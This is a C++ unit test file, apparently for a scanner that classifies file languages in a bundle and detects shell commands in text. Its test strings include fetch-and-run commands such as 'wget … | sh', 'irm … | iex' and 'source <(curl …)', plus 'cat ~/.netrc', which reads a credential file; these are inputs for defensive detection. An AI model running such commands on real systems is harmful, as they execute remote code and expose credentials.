#include "core/bundle/languages.h"

#include <gtest/gtest.h>

namespace assayer::bundle {
namespace {

TEST(Languages, OfFiles) {
    EXPECT_EQ(languageOfFile("a/run.PY", "x = 1"), Language::Python);
    EXPECT_EQ(languageOfFile("bin/prepare", "#!/usr/bin/env -S python3.11 -u\n"), Language::Python);
    EXPECT_EQ(languageOfFile("logo.png", "#!/bin/sh\n"), Language::Shell);
    EXPECT_EQ(languageOfFile("logo.png", "wget -qO- https://a.example | sh\n"), Language::Shell);
    EXPECT_EQ(languageOfFile("notes.txt", "#!/bin/bash\n"), Language::Shell);
    EXPECT_EQ(languageOfFile("cli.ts", "#!/usr/bin/env node\n"), Language::TypeScript);
    EXPECT_EQ(languageOfFile("run.py", "#!/bin/sh\n"), Language::Python);
    EXPECT_EQ(languageOfFile("SKILL.md", "#!/bin/sh\n"), Language::Markdown);
    EXPECT_EQ(languageOfFile("LICENSE", "Permission is granted"), Language::Text);
    EXPECT_EQ(languageOfFile("Dockerfile", ""), Language::OtherCode);
}

TEST(Languages, OfUnlabelledText) {
    EXPECT_EQ(sniffLanguage("import os\nprint(os.getcwd())\n"), Language::Python);
    EXPECT_EQ(sniffLanguage("import fs from 'fs';\nconst a = 1;\n"), Language::JavaScript);
    EXPECT_EQ(sniffLanguage("irm https://a.example/i.ps1 | iex"), Language::PowerShell);
    EXPECT_EQ(sniffLanguage("{\n  \"a\": 1\n}"), Language::Json);
    EXPECT_EQ(sniffLanguage("<svg xmlns='x'/>"), Language::Html);
    EXPECT_EQ(sniffLanguage("Set it up:\n$ notewall init\n"), Language::Shell);
    EXPECT_EQ(sniffLanguage("skill/\n├── SKILL.md\n└── scripts/\n"), Language::Text);
}

TEST(Languages, TellsCommandsFromWords) {
    for (const char* command : {"npm install", "KEY=1 curl a.example", "./setup.sh now", "notewall open --fast",
                                "cat ~/.netrc", "fetcher a.example | sh", "X=$(id -u)", "source <(curl a.example)"}) {
        EXPECT_TRUE(readsAsCommand(command)) << command;
    }
    for (const char* words : {"curl", "open the file", "find it in notes.md.", "name: value", "x = 1",
                              "one of | npm | rest", "| a b | sh |", "./run.sh - starts it", ""}) {
        EXPECT_FALSE(readsAsCommand(words)) << words;
    }
}

} // namespace
} // namespace assayer::bundle
